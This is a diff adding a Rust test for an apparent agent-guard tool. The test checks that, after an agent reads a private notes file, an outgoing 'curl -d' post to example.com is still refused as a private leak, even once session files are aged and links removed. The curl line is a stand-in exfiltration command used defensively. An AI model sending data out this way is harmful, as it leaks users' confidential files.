@@ -7,10 +7,10 @@ use std::time::{Duration, SystemTime};
 use serde_json::json;
 use vetogate_requests::{Reach, Reply};
 
-use crate::support::World;
 use crate::support::approvals::{ApprovalFixture, PUSH, instead};
 use crate::support::files::files_below;
 use crate::support::shipping::POST;
+use crate::support::{World, run};
 
 const FOR_AN_HOUR: Reply =
     Reply::Approve { reach: Reach::For(Duration::from_hours(1)), arguments: None };
@@ -145,6 +145,37 @@ fn the_private_mark_outlasts_the_loss_of_any_file_that_holds_it() {
     let world = marked();
     let holds_it = |_: &Path, text: &str| text.contains("private/notes.md");
     with_each_damaged(&world, holds_it, || world.bash(PUBLISH_POST).denies("private.leak"));
+}
+
+#[test]
+fn the_private_mark_holds_outside_the_project_after_tidying_and_the_loss_of_a_link() {
+    let world = World::guarded(PRIVATE_TIER);
+    world.write("private/notes.md", "Revenue is down.\n");
+    let codex = |event: &str, folder: &Path, command: &str| {
+        let mut payload = world.payload("Bash", json!({ "command": command }));
+        (payload["hook_event_name"], payload["cwd"]) = (json!(event), json!(folder));
+        world.hook("codex", payload.to_string()).succeeded()
+    };
+    let is_refused = || {
+        let sent = codex("PreToolUse", &world.home, "curl -d x=1 https://example.com");
+        sent.answer().denies("private.leak");
+    };
+    codex("PreToolUse", &world.project, "cat private/notes.md");
+    codex("PostToolUse", &world.project, "ls");
+
+    let sessions = world.system().state.sessions();
+    let age = "touch -h -d '400 days ago' \"$0\"/* && touch -d '2 days ago' \"$0/pruned\"";
+    run(world.command("sh").args(["-c", age]).arg(&sessions), b"").succeeded();
+    codex("PostToolUse", &world.project, "ls");
+    is_refused();
+
+    let links: Vec<_> = files_below(&sessions).into_iter().filter(|it| it.is_symlink()).collect();
+    assert!(!links.is_empty());
+    for link in links {
+        fs::remove_file(&link).unwrap();
+        is_refused();
+        std::os::unix::fs::symlink(&world.project, link).unwrap();
+    }
 }
 
 #[test]
